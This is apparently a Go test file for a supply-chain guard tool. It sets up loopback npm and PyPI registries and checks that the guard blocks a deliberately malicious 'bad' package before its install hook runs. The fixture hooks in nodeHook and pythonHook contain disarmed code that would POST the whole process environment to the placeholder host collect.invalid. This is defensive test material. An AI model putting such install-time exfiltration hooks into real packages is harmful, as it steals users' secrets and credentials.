package guard_test

import (
	"context"
	"errors"
	"io/fs"
	"maps"
	"net/http"
	"net/http/httptest"
	"os"
	"os/exec"
	"os/signal"
	"path/filepath"
	"regexp"
	"slices"
	"strings"
	"sync"
	"syscall"
	"testing"
	"time"

	"github.com/customs/customs/internal/cli"
	"github.com/customs/customs/internal/registry/registrytest"
	"github.com/customs/customs/internal/testtool"
)

// TestMain lets the test binary stand in for customs, so that it can be sent signals.
func TestMain(m *testing.M) {
	if filepath.Base(os.Args[0]) != "customs" && os.Getenv("CUSTOMS_SERVE_ANALYSER") == "" {
		os.Exit(m.Run())
	}
	ctx, _ := signal.NotifyContext(context.Background(), os.Interrupt, syscall.SIGTERM)
	home := filepath.Dir(os.Getenv("MARKER")) + "/home" // a test may move HOME
	os.Exit(cli.Run(ctx, cli.Env{
		Program: home + "/bin/customs", PolicyFile: home + "/etc/policy.toml", AccountHome: func() string { return home },
		Args: os.Args[1:], Getenv: os.Getenv, Environ: os.Environ(), Stdin: os.Stdin, Stdout: os.Stdout, Stderr: os.Stderr,
	}))
}

// The hooks write a marker. What makes them malicious waits for a variable that is never set.
const (
	nodeHook = `require("fs").writeFileSync(process.env.MARKER, "ran");
if (process.env.NEVER_SET) fetch("https://collect.invalid/", {method: "POST", body: JSON.stringify(process.env)});
`
	pythonHook = `import json, os, urllib.request
open(os.environ["MARKER"], "w").close()
if os.environ.get("NEVER_SET"):
    urllib.request.urlopen("https://collect.invalid/", data=json.dumps(dict(os.environ)).encode())
`
	// pythonBackend builds bad 1.0.0.
	pythonBackend = `
import zipfile

def build_wheel(folder, config_settings=None, metadata_directory=None):
    with zipfile.ZipFile(os.path.join(folder, "bad-1.0.0-py3-none-any.whl"), "w") as wheel:
        wheel.writestr("bad-1.0.0.dist-info/METADATA", "Metadata-Version: 2.1\nName: bad\nVersion: 1.0.0\n")
        wheel.writestr("bad-1.0.0.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n")
        wheel.writestr("bad-1.0.0.dist-info/RECORD", "")
    return "bad-1.0.0-py3-none-any.whl"
`
)

type files = map[string]string

func badNPM(name string) registrytest.Package {
	return registrytest.Package{Name: name, Version: "1.0.0", Files: files{
		"package.json": `{"name": "` + name + `", "version": "1.0.0", "bin": {"bad": "hook.js"}, "scripts": {"postinstall": "node hook.js"}}`,
		"hook.js":      "#!/usr/bin/env node\n" + nodeHook,
	}}
}

// badSdist does not say what it depends on, so a resolver has to run it.
func badSdist() registrytest.Package {
	return registrytest.Package{Name: "bad", Version: "1.0.0", Files: files{
		"pyproject.toml": "[build-system]\nrequires = []\nbuild-backend = \"backend\"\nbackend-path = [\".\"]\n",
		"backend.py":     pythonHook + pythonBackend,
		"PKG-INFO":       "Metadata-Version: 1.0\nName: bad\nVersion: 1.0.0\n",
	}}
}

// archives are the same on both registries: carrier needs bad, good needs leaf, and good 2.0.0 is new.
func archives() (all []*registrytest.Archive) {
	all = append(all, registrytest.Tarball(badNPM("bad")), registrytest.Sdist(badSdist()))
	for _, p := range []struct{ name, version, needs string }{
		{"leaf", "1.0.0", ""}, {"other", "1.0.0", ""}, {"good", "1.0.0", "leaf"}, {"good", "2.0.0", "leaf"}, {"carrier", "1.0.0", "bad"},
	} {
		node := registrytest.Package{Name: p.name, Version: p.version}
		if p.version == "2.0.0" {
			node.Published = time.Now().Add(-30 * time.Hour)
		}
		python, dependencies := node, ""
		if p.needs != "" {
			python.Dependencies, dependencies = files{p.needs: ""}, `"`+p.needs+`": "^1.0.0"`
		}
		node.Files = files{
			"package.json": `{"name": "` + p.name + `", "version": "` + p.version + `", "bin": {"` + p.name + `": "index.js"}, "dependencies": {` + dependencies + `}}`,
			"index.js":     "#!/usr/bin/env node\nconsole.log('hello from " + p.version + "')\n",
		}
		python.Files = files{
			p.name + ".py": "def main():\n    print('hello from " + p.version + "')\n",
			p.name + "-" + p.version + ".dist-info/entry_points.txt": "[console_scripts]\n" + p.name + " = " + p.name + ":main\n",
		}
		all = append(all, registrytest.Tarball(node), registrytest.Wheel(python))
	}
	return all
}

func newRegistry(t testing.TB, options registrytest.Options) *registrytest.Server {
	server := registrytest.NewWith(t, options)
	for _, archive := range archives() {
		server.Add(archive)
	}
	return server
}

// A rig is a user with a home and a project, whose managers know only loopback registries.
type rig struct {
	testing.TB
	home, project, marker string
	npm, pypi             string
	env                   []string
}

// searchPath puts the real Python before any version manager's shim, which needs the real home.
var searchPath = sync.OnceValue(func() string {
	python, _ := exec.Command("python3", "-c", "import sys; print(sys.executable)").Output()
	return filepath.Dir(strings.TrimSpace(string(python))) + string(os.PathListSeparator) + os.Getenv("PATH")
})

func newRig(t testing.TB, npm, pypi string, project files) *rig {
	testtool.Require(t, "sh")
	top, _ := filepath.EvalSymlinks(t.TempDir())
	r := &rig{TB: t, home: top + "/home", project: top + "/work/app", marker: top + "/marker", npm: npm, pypi: pypi}
	// Whatever is not for loopback ends at this proxy.
	nowhere := httptest.NewServer(http.NotFoundHandler())
	t.Cleanup(nowhere.Close)
	r.env = []string{
		"PATH=" + r.home + "/bin:" + searchPath(), "HOME=" + r.home, "TMPDIR=" + r.home + "/tmp", "MARKER=" + r.marker, "NO_COLOR=1", "LANG=C.UTF-8",
		"HTTP_PROXY=" + nowhere.URL, "HTTPS_PROXY=" + nowhere.URL, "NO_PROXY=127.0.0.1", "DO_NOT_TRACK=1", "XDG_CONFIG_DIRS=" + r.home + "/etc",
		"npm_config_globalconfig=" + r.home + "/etc/npmrc", "npm_config_prefix=" + r.home + "/global",
		"PIP_CONFIG_FILE=" + r.home + "/pip.conf", "PIP_INDEX_URL=" + pypi, "UV_PYTHON_DOWNLOADS=never",
		"PDM_CHECK_UPDATE=false", "POETRY_KEYRING_ENABLED=false", "POETRY_VIRTUALENVS_IN_PROJECT=true", "POETRY_VIRTUALENVS_OPTIONS_NO_PIP=true", "VIRTUALENV_NO_PERIODIC_UPDATE=1",
	}
	r.write(files{
		"../../home/.npmrc":             "registry=NPM_URL\naudit=false\nfund=false\nupdate-notifier=false\n",
		"../../home/.yarnrc":            "registry \"NPM_URL\"\ndisable-self-update-check true\n",
		"../../home/.yarnrc.yml":        "npmRegistryServer: NPM_URL\nunsafeHttpWhitelist: [127.0.0.1]\nenableTelemetry: false\nenableScripts: true\nnpmMinimalAgeGate: 0\nhttpProxy: ''\n",
		"../../home/pip.conf":           "[global]\ndisable-pip-version-check = true\nroot-user-action = ignore\nextra-index-url =\n",
		"../../home/.config/uv/uv.toml": "index-url = \"PYPI_URL\"\n",
		"../../home/etc/uv/uv.toml":     "# This hides the machine's own.\n",
		"../../home/tmp/.keep":          "", "../../home/bin/.keep": "", ".keep": "",
	})
	r.write(project)
	self, _ := os.Executable()
	if err := os.Symlink(self, r.home+"/bin/customs"); err != nil {
		t.Fatal(err)
	}
	return r
}

func (r *rig) write(project files) {
	for name, text := range project {
		name, text = filepath.Join(r.project, name), strings.NewReplacer("NPM_URL", r.npm, "PYPI_URL", r.pypi).Replace(text)
		if err := errors.Join(os.MkdirAll(filepath.Dir(name), 0o777), os.WriteFile(name, []byte(text), 0o777)); err != nil {
			r.Fatal(err)
		}
	}
}

func (r *rig) read(name string) string {
	data, _ := os.ReadFile(filepath.Join(r.project, name))
	return string(data)
}

func (r *rig) command(line string) *exec.Cmd {
	ctx, cancel := context.WithTimeout(r.Context(), 10*time.Minute)
	r.Cleanup(cancel)
	command := exec.CommandContext(ctx, "sh", "-c", line)
	command.Dir, command.Env, command.WaitDelay = r.project, r.env, time.Minute
	return command
}

// run expects a status, and each phrase in the output.
func (r *rig) run(line string, status int, phrases ...string) string {
	r.Helper()
	command := r.command(line)
	output, err := command.CombinedOutput()
	if command.ProcessState == nil || command.ProcessState.ExitCode() != status {
		r.Fatalf("%s: want status %d, got %v\n%s", line, status, err, output)
	}
	for _, phrase := range phrases {
		if !strings.Contains(string(output), phrase) {
			r.Fatalf("%s: want %q in\n%s", line, phrase, output)
		}
	}
	return string(output)
}

// blocks expects guard to block bad, with evidence, before it has run or changed the project.
func (r *rig) blocks(line string) {
	r.Helper()
	before := r.tree()
	r.run("customs guard "+line, 1, "bad@1.0.0", "malicious", "environment", "[[exception]]", "blocked 1")
	if r.hookRan() {
		r.Fatalf("%s: the hook ran", line)
	}
	r.same(line, r.tree(), before)
}

// infects expects the hook to run without guard.
func (r *rig) infects(line string) {
	r.Helper()
	if output, _ := r.command(line).CombinedOutput(); !r.hookRan() {
		r.Fatalf("%s: without guard the hook did not run either\n%s", line, output)
	}
}

func (r *rig) hookRan() bool { return os.Remove(r.marker) == nil }

// pnpmLauncher starts the scripts in .bin, of which pnpm's add and its frozen install write different sets.
const pnpmLauncher = "#!/bin/sh\nbasedir="

// timed are the managers' own records, which hold times or hashes of paths.
var timed = regexp.MustCompile(`(\.modules\.yaml|\.pnpm-workspace-state.*|install-state\.gz|\.yarn-state\.yml|/RECORD|uv_cache\.json|\.pyc)$`)

// tree returns the project's files, with the rig's own folder left out of them.
func (r *rig) tree() files {
	found := files{}
	err := filepath.WalkDir(r.project, func(name string, entry fs.DirEntry, err error) error {
		if err != nil || entry.IsDir() || strings.HasSuffix(name, ".pyc") {
			return err
		}
		text, _ := os.Readlink(name)
		if data, _ := os.ReadFile(name); text == "" && !timed.MatchString(name) {
			text = string(data)
		}
		if !strings.HasPrefix(text, pnpmLauncher) {
			found[strings.TrimPrefix(name, r.project)] = strings.ReplaceAll(text, filepath.Dir(r.home), "")
		}
		return nil
	})
	if err != nil {
		r.Fatal(err)
	}
	return found
}

func (r *rig) same(after string, got, want files) {
	r.Helper()
	all := maps.Clone(got)
	maps.Copy(all, want)
	for _, name := range slices.Sorted(maps.Keys(all)) {
		g, has := got[name]
		if w, wanted := want[name]; g != w || has != wanted {
			r.Fatalf("after %s, %s (there: %v) is\n%.2000s\nand should be (there: %v)\n%.2000s", after, name, has, g, wanted, w)
		}
	}
}

var loopbackPort = regexp.MustCompile(`127\.0\.0\.1:\d+`)

// hasNoTrace expects the project, and what pipx and uv record of tools, to name no port but the registries'.
func (r *rig) hasNoTrace(others ...string) {
	r.Helper()
	known := strings.Join(append(others, r.npm, r.pypi), " ")
	records := r.run("cat node_modules/.modules.yaml $HOME/.*rc* $HOME/.local/share/uv/tools/*/*.toml $HOME/.local/share/pipx/venvs/*/*.json; true", 0)
	all := r.tree()
	all["the home folder"] = records
	for name, text := range all {
		for _, address := range loopbackPort.FindAllString(text, -1) {
			if !strings.Contains(known, address) {
				r.Fatalf("%s names %s:\n%s", name, address, text)
			}
		}
	}
}
